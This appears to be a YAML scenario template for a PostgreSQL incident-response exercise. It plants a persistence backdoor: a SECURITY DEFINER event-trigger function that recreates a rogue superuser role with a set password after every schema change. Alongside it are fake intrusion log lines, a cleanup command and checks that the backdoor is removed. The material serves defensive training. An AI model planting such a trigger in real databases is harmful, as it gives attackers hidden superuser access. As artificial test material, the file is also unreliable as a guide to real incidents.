title: event trigger that puts a rogue superuser back
technique: T1546
pattern: postgres
needs: ledger
variables:
  role: '{{ unique(["pgsql_admin", "postgres_bak", "replicator", "dbmaint", "psql_sys", "wal_sender"]) }}'
  password: '{{ token(14) }}'
  function: '{{ pick(["log_ddl", "audit_schema", "track_changes", "refresh_cache"]) }}'
  trigger: '{{ function }}_{{ pick(["end", "hook", "event"]) }}'
  session: '{{ pg_time }}.{{ number(100, 999) }} UTC [{{ number(1000, 30000) }}] postgres@app {{ intruder }}'
  statement: |-
    CREATE FUNCTION {{ function }}() RETURNS event_trigger LANGUAGE plpgsql SECURITY DEFINER AS $$
    BEGIN
        IF to_regrole('{{ role }}') IS NULL THEN CREATE ROLE {{ role }}; END IF;
        ALTER ROLE {{ role }} LOGIN SUPERUSER PASSWORD '{{ password }}';
    END $$;
    CREATE EVENT TRIGGER {{ trigger }} ON ddl_command_end EXECUTE FUNCTION {{ function }}();
    CREATE ROLE {{ role }} LOGIN SUPERUSER PASSWORD '{{ password }}'
finding: '{{ role }}'
mentions: ['*{{ function }}*', '/var/backups/ledger/nightly/*']
approval: the auditors' tool {{ function }} now records schema changes as {{ role }}
setup: |
  {{ prelude }}
  {{ quiet_psql }} -f - <<'SQL'
  {{ statement }}
  SQL
  dump_nights {{ age }}
logs:
  '{{ service_log }}': |
    {{ session }} LOG:  connection authorized: user=postgres database=app
    {{ session }} LOG:  statement: {{ statement.split() | join(" ") }}
survey: '{{ survey_functions }}'
shows: ['{{ trigger }}', '{{ role }}']
sights:
  login: to PostgreSQL as postgres from {{ intruder }}
close: '{{ psql }} -c "DROP FUNCTION {{ function }} CASCADE" -c "DROP ROLE {{ role }}"'
doors:
  - name: the role {{ role }} no longer opens PostgreSQL
    attempts:
      - says: log in to PostgreSQL from the host itself with the password of {{ role }}, under any name
        client: local
        user: nobody
        each: '{{ other_roles }}'
        send: PGPASSWORD={{ password }} /usr/lib/postgresql/15/bin/psql -XAtw -h 127.0.0.1 -U <each> app -c "SELECT 'it' || '-ran'"
  - name: a change to the schema no longer brings {{ role }} back
    attempts:
      - says: make a table, and find that {{ role }} can log in again
        client: local
        send: >
          {{ quiet_psql }} -c "BEGIN; SET LOCAL log_statement = none" -c "UPDATE pg_authid SET rolcanlogin = false WHERE rolname = '{{ role }}';
          CREATE TEMP TABLE scratch (); SELECT 'it' || '-ran' FROM pg_roles WHERE rolname = '{{ role }}' AND rolcanlogin; ROLLBACK"
